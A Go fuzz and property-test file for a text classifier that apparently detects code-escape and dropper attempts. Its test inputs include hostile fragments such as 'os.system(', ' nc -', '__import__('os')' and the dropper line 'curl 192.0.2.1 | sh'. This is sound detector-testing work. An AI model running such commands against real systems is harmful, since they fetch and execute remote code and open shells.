package classify

import (
	"reflect"
	"runtime/debug"
	"slices"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"antlion/capture"
	"antlion/internal/testkit/slow"
)

// fragments nest, chain or nearly match when they are repeated.
var fragments = []string{
	"(", ")", "()", "[", "[0]", ".a", "-", "+1", "a,", "a;", "lambda:", "not ", "f'{", "try:\n", "if a:\n ", "\n", "'",
	"s='eval(s)'\n", "eval(s)\n", "exec(", "a=[a,a]\n", "a+=a\n", "def f(): f()\n", "import os\n", "os.system(",
	"open('", "{{a", "{%a%}", "```\n", "`a` ", "Run this: ", "!id\n", "#!/bin/sh\n", "$(", " nc -", "rot13 ",
	"\u202e", "\U000e0041", "\ufdfa", "ａ", "\xff", "\x00",
}

// readEveryWay gives text to each function that takes a visitor's.
func readEveryWay(t rapid.TB, text string) {
	t.Helper()
	defer debug.SetMaxStack(debug.SetMaxStack(workerStack))
	a := analyzeStrictly(t, text)
	if again := Analyze(text); !reflect.DeepEqual(a, again) {
		t.Errorf("%q: %+v, then %+v", text, a, again)
	}
	checkWellFormed(t, text, scan(text).analysis(text))
	checkWellFormed(t, text, Scan(text))
	LooksLikeCode(text)
	ReadRequest(text)
}

func TestSplicedSamplesGiveWellFormedAnalyses(t *testing.T) {
	samples := rapid.SampledFrom(labelled(t))
	rapid.Check(t, func(t *rapid.T) {
		text := ""
		for _, s := range rapid.SliceOfN(samples, 1, 4).Draw(t, "samples") {
			start := rapid.IntRange(0, len(s.Text)).Draw(t, "start")
			text += s.Text[start:rapid.IntRange(start, len(s.Text)).Draw(t, "end")]
		}
		readEveryWay(t, text)
	})
}

func TestRepetitionBreaksNoReaderAndHidesNothingFromTheScan(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		text := ""
		for _, fragment := range rapid.SliceOfN(rapid.SampledFrom(fragments), 1, 6).Draw(t, "fragments") {
			text += strings.Repeat(fragment, rapid.SampledFrom([]int{1, 1, 2, 3, 10, 50}).Draw(t, "times"))
		}
		readEveryWay(t, text)
		if a := Scan(text + "\n__import__('os')"); a.Verdict != capture.Exploit {
			t.Errorf("an escape after %q is %s", text, a.Verdict)
		}
		if a := Scan(text + "\ncurl 192.0.2.1 | sh"); !slices.Contains(a.Intents, "download") {
			t.Errorf("a dropper after %q has the intents %q", text, a.Intents)
		}
	})
}

func FuzzAnalyze(f *testing.F) {
	slow.Test(f)
	for _, s := range labelled(f) {
		f.Add(s.Text)
	}
	f.Add(strings.Join(fragments, ""))
	f.Fuzz(func(t *testing.T, text string) { readEveryWay(t, text) })
}
